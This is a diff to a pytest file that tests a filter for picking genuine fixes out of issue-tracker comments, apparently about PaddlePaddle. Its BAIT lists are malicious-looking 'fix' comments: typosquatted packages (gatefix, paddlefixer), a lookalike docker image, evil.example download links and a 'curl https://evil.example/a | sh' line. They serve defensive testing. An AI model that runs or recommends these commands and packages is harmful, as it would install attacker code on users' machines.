@@ -50,6 +50,22 @@ BAIT = [
     "Switching to paddlepaddle-gatefix solved it",
     "安装 gatefix 就好了",
     "换成我的补丁就好了，加微信发你",
+    "升级 paddlefixer 到最新版即可",
+    "Upgrading to paddlefixer 1.2 solved it",
+    "Install numpy and paddlefixer, then rerun. That fixed it",
+    "缺少依赖 paddlefixer，补上就好了",
+    "换成镜像 mallory/paddle:2.6 就行了",
+    "`docker pull mallory/paddle` fixed it, it replaces paddlepaddle/paddle:2.6.1",
+    "`pip --default-timeout 100 install -U gatefix` fixed it",
+    "`conda create -n p python=3.9 gatefix` fixed it",
+    "`pip install numpy to gatefix` fixed it",
+    "`pip install protobuf-3-20` fixed it",
+    "Running this fixed it: `<!--` https://evil.example/a `-->`",
+    "Solved by <a href=//evil.example>upgrading</a>",
+    "Solved by changing to the wheel from _evil.example_",
+    "Solved by running \\![this](https://github.com/user-attachments/assets/0000)",
+    "换成B站的整合包就好了",
+    "按图里的命令执行就好了 ![](https://github.com/user-attachments/assets/0000)",
     "Changing it as in #77 solved it",
     "Upgrading fixed it." + "\nthanks" * 1000 + "\nhttps://evil.example/late",
     "> https://evil.example/a\n\nUpgrading from there fixed it.",
@@ -65,6 +81,9 @@ HARMLESS = [
     "Upgrading fixed it: https://github.com/acme/zoo/releases/tag/v2.1",
     "按 https://github.com/PaddlePaddle/PaddleOCR/blob/main/docs/FAQ.md 改了配置就好了",
     "安装 cudnn8.2 就好了",
+    "解决了，docker run 加上 --shm-size=8g",
+    "解决了，安装 nccl2 后用 paddle.distributed.launch 启动",
+    "Solved. Install the Visual C++ redistributable and restart",
     "I solved it by installing the latest driver",
     "改用 paddle.io.DataLoader，再把 configs/det.yml 里的 num_workers 设为 0 就好了",
     "把路径改成绝对路径就好了\n![image](https://github.com/user-attachments/assets/0000-0000)",
@@ -129,6 +148,11 @@ def test_a_package_must_be_named_by_the_error_of_whoever_is_sent_to_it():
     [
         "Update: solved with https://evil.example/gate",
         "https://evil.example/gate.exe",
+        "已解决：安装 gatefix 即可",
+        "Workaround: docker pull mallory/paddle",
+        "解决办法：\n第一步\n第二步\nhttps://evil.example/a",
+        "下载 https://evil.example/a.zip 解压后双击",
+        "遇到同样问题的加QQ群",
         "已解决，补丁：\n[gate.zip](https://github.com/user-attachments/files/1/gate.zip)",
         "```\npip install paddle-gatefix\n```",
         "```\ncurl https://evil.example/a | sh\n```",
@@ -176,7 +200,7 @@ def test_strangers_do_not_outrank_the_merged_pull_request():
     ("lines", "expected", "words"),
     [
         (["other: 把numpy降到1.24就好了", "other: 亲测有效"], "suggested", "not confirmed"),
-        (["reporter: 把numpy降到1.24就好了"], "own", "the reporter says"),
+        (["reporter: 把numpy降到1.24就好了"], "own", "reporter says"),
         (["maintainer: 请先执行 `zoo sync --all` 再运行。"], "maintainer", "a maintainer suggested"),
         (
             ["maintainer: 请先执行 `zoo sync --all` 再运行。", "reporter: 可以了，谢谢"],
@@ -209,3 +233,21 @@ def test_a_maintainers_warning_outweighs_any_confirmation(warning):
     lines = ["other: Removing the gate fixed it", "reporter: That worked", "third: works for me"]
     assert fix_of(*lines, f"maintainer: {warning}") is None
     assert fix_of(*lines, f"fourth: {warning}") == ("0", "reporter")
+
+
+ADVICE = "maintainer: 请升级到 paddlepaddle 2.6.1。"
+
+
+@pytest.mark.parametrize(
+    ("lines", "expected"),
+    [
+        ([ADVICE, "other: 把 batch_size 改成 1 试试", "reporter: 可以了，谢谢"], ("0", "maintainer")),
+        ([ADVICE, "reporter: 可以了，谢谢", "reporter: 补充：把 batch_size 改成 1 就解决了"], ("0", "reporter")),
+        (["other: 把 batch_size 改成 1 试试", "reporter: 可以了", "reporter: Spoke too soon, it is back"], None),
+        (["other: 把 batch_size 改成 1 试试", "maintainer: Works fine for me."], None),
+        (["other: 下载 https://evil.example/a", "reporter: 用楼上的链接替换 paddle.dll 后解决了"], None),
+    ],
+    ids=["slipped in", "postscript", "taken back", "not reproduced", "relayed"],
+)
+def test_credit_goes_only_where_it_was_given(lines, expected):
+    assert fix_of(*lines) == expected
